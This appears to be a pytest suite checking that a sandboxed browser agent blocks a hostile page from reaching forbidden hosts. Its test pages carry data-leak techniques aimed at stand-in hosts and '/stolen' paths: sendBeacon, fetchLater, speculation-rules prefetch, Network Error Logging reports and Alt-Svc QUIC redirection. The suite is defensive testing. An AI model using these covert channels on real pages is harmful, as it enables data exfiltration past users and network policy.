"""A page tries to reach a listener that policy does not allow. The listener must see nothing at all."""

import json
import socket

import pytest

from appliance.drills.listener import Answer
from tests.agent import eventually
from tests.hostile.attempts import NEVER, THROUGH_THE_GATE


def attempt_on(agent, evil, attempt, target):
    evil.routes["/"] = attempt.page(target)
    agent.open(evil.url, fails=...)


@pytest.mark.parametrize("attempt", THROUGH_THE_GATE, ids=lambda attempt: attempt.name)
def test_an_attempt_is_stopped_and_would_arrive_if_allowed(agent, evil, site, attempt):
    witness, control = site("witness.test"), site("control.test")
    attempt_on(agent, evil, attempt, witness)
    assert eventually(lambda: agent.rules(witness.port)) == {"level-deny"}
    attempt_on(agent, evil, attempt, control)
    eventually(lambda: "/stolen" in control.paths())
    agent.call("close")
    assert not witness.saw_anything


@pytest.mark.parametrize("attempt", NEVER, ids=lambda attempt: attempt.name)
def test_what_no_policy_allows_reaches_not_even_an_allowed_host(agent, evil, site, uncontained, attempt):
    allowed, control = site("control.test"), site("witness.test")
    attempt_on(agent, evil, attempt, allowed)
    evil.routes["/outside"] = attempt.page(control)
    uncontained(f"{evil.url}/outside")
    eventually(lambda: control.saw_anything)
    agent.act("wait", timeoutMs=300)
    assert not allowed.saw_anything


def test_a_service_workers_script_is_refused_however_it_is_asked_for(agent, evil):
    agent.open(evil.page("<script>fetch('/worker.js', {headers: {'Service-Worker': 'script'}})</script>"))
    assert agent.rules(evil.port) == {"service-worker"} and "/worker.js" not in evil.paths()


def test_a_closing_run_sends_nothing(agent, evil, site):
    control = site("control.test")
    page = evil.page(f"<script>onpagehide = () => navigator.sendBeacon('{control.url}')</script>")
    agent.open(page)
    agent.open(page)
    eventually(lambda: len(control.requests) == 1)
    agent.call("close")
    agent.open(evil.page(""))
    assert len(control.requests) == 1


def test_speculation_rules_fetch_nothing(agent, evil, site, uncontained):
    witness, control = site("witness.test", tls=True), site("witness.test", tls=True)
    rules = '<script type=speculationrules>{{"prefetch": [{{"urls": ["{}/stolen"]}}]}}</script>'
    agent.open(evil.page(rules.format(witness.url)))
    uncontained(evil.page(rules.format(control.url), "/outside"))
    eventually(lambda: control.saw_anything)
    agent.act("wait", timeoutMs=300)
    assert not witness.saw_anything


def test_a_preconnect_opens_no_connection(agent, evil, site):
    witness = site("witness.test", tls=True)
    agent.open(evil.page(f"<link rel=preconnect href={witness.url}>"))
    agent.act("wait", timeoutMs=300)
    assert not witness.saw_anything
    # The headless shell ignores this hint even outside the cell, so the control is a bare connection.
    socket.create_connection((witness.address, witness.port)).close()
    eventually(lambda: witness.saw_anything)


def test_a_deferred_fetch_is_stopped(agent, evil, site):
    witness, control = site("witness.test", tls=True), site("control.test", tls=True)
    script = "".join(
        f"fetchLater('{target.url}/stolen', {{activateAfter: 0}});" for target in (witness, control)
    )
    agent.open(evil.page(f"<script>{script}</script>"))
    eventually(lambda: agent.rules(witness.port) and control.requests)
    assert not witness.saw_anything


def test_network_error_reports_reach_nobody(agent, site):
    witness, secure = site("witness.test", tls=True), site("evil.test", tls=True)
    group = {"group": "g", "max_age": 60, "endpoints": [{"url": f"{witness.url}/stolen"}]}
    logging = {"report_to": "g", "max_age": 60, "success_fraction": 1, "failure_fraction": 1}
    secure.routes["/"] = Answer(
        "<img src=/a>", headers={"Report-To": json.dumps(group), "NEL": json.dumps(logging)}
    )
    agent.open(secure.url)
    agent.act("wait", timeoutMs=500)
    # The headless shell sends no such report, so the page sends the same request in its place.
    control = site("control.test", tls=True)
    report = "{method: 'POST', headers: {'Content-Type': 'application/reports+json'}, body: '[]'}"
    agent.open(
        secure.page(
            f"<script>for (const url of ['{witness.url}', '{control.url}']) fetch(url, {report})</script>"
        )
    )
    assert agent.rules(witness.port) and control.requests and not witness.saw_anything


def test_alt_svc_does_not_move_a_site_to_quic(agent, site, uncontained, authority):
    witness, secure = site("evil.test"), site("evil.test", tls=True)
    secure.routes["/"] = Answer(
        "<img src=/a>", headers={"Alt-Svc": f'h3=":{witness.port}"', "Connection": "close"}
    )
    for _ in range(3):
        agent.open(secure.url)
    assert not witness.saw_anything and not secure.datagrams
    with pytest.raises(Exception, match=r"QUIC|Timeout|CONNECTION"):
        flag = f"--origin-to-force-quic-on=evil.test:{witness.port}"
        uncontained(f"https://evil.test:{witness.port}", flag, rules="MAP evil.test 127.0.10.8")
    assert witness.datagrams
